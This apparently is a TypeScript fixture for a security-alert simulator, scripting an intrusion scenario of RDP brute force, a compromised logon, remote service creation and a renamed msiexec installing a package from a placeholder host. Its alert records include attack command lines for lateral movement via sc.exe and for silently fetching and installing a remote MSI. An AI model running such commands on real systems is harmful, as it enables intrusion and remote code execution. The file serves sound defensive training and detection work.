import { day, hour } from "@/simulator/world/time";
import { indicator, type Scene } from "./story";

const attacker = "198.51.100.23";

export const intrusionStory: Scene[] = [
  {
    host: "SRV-TS-01",
    ageMs: 3 * hour,
    remote: attacker,
    occurrences: 412,
    threat: {
      ...indicator,
      summary: "RDP brute force",
      description: "{remote} failed to log on to {host} 412 times, over 37 user names.",
      rule: "CredentialAccess/RdpBruteForce",
      score: 7,
      connection: { direction: "inbound", port: 3389 },
      technique: "T1110.001",
    },
  },
  {
    host: "SRV-TS-01",
    ageMs: 2.6 * hour,
    remote: attacker,
    threat: {
      ...indicator,
      summary: "Logon after RDP brute force",
      description: "{remote} logged on to {host} as {login} after hundreds of failures.",
      rule: "InitialAccess/RdpCompromised",
      score: 9,
      connection: { direction: "inbound", port: 3389 },
      technique: "T1078",
    },
  },
  {
    host: "SRV-APP-07",
    ageMs: 2.1 * hour,
    comment: "No change is booked for this server. Asked the application owner.",
    threat: {
      ...indicator,
      summary: "Remote service created",
      description: "A session from SRV-TS-01 created and started a service on {host}.",
      rule: "LateralMovement/RemoteService",
      score: 8,
      path: "C:\\Windows\\rsvc64.exe",
      commandLine: "sc.exe \\\\SRV-APP-07 create rsvc binPath= C:\\Windows\\rsvc64.exe",
      technique: "T1569.002",
    },
  },
  {
    host: "OPS-WS-112",
    ageMs: 1.1 * day,
    comment: "The package is gone from the site. Keeping this open until the host is scanned.",
    threat: {
      ...indicator,
      summary: "Renamed msiexec fetched a file",
      description: "A copy of msiexec.exe under another name installed a remote package on {host}.",
      rule: "DefenceEvasion/RenamedBinary",
      score: 7,
      path: "C:\\Users\\Public\\winupd.exe",
      commandLine: "winupd.exe /q /i https://dl.remote-assist.example/agent.msi",
      url: "https://dl.remote-assist.example/agent.msi",
      technique: "T1218.007",
    },
  },
];
